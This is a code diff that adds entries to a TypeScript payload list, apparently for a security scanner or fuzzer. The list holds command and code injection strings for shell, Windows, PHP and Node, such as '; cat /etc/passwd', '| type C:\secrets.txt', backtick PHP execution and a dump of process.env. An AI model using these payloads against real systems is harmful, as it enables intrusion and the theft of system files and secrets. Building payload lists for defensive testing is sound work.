@@ -82,6 +82,7 @@ export const attacks: Record<string, string[]> = {
     'php://filter/convert.base64-encode/resource=index',
   ],
   shell: [
+    'x & sleep 10 &',
     '; cat /etc/passwd',
     '127.0.0.1;id',
     '8.8.8.8 | whoami',
@@ -130,6 +131,8 @@ export const attacks: Record<string, string[]> = {
     '<!--#exec cmd="id"-->',
   ],
   windows: [
+    '; Get-ChildItem C:\\',
+    '& echo %USERNAME%',
     'a & dir c:\\',
     '| type C:\\secrets.txt',
     'x & whoami /all',
@@ -143,6 +146,8 @@ export const attacks: Record<string, string[]> = {
     'x & who^ami',
   ],
   php: [
+    '${@print(md5(1))}',
+    '<?=`id`?>',
     'phpinfo();',
     "file_get_contents('/etc/hostname')",
     "'); system('id'); //",
@@ -167,6 +172,7 @@ export const attacks: Record<string, string[]> = {
     "__import__('os').system('id')",
   ],
   node: [
+    'JSON.stringify(process.env)',
     "require('child_process').execSync('id')",
     "see require('child_process').exec('id')",
     "1;require('fs').readdirSync('.')",
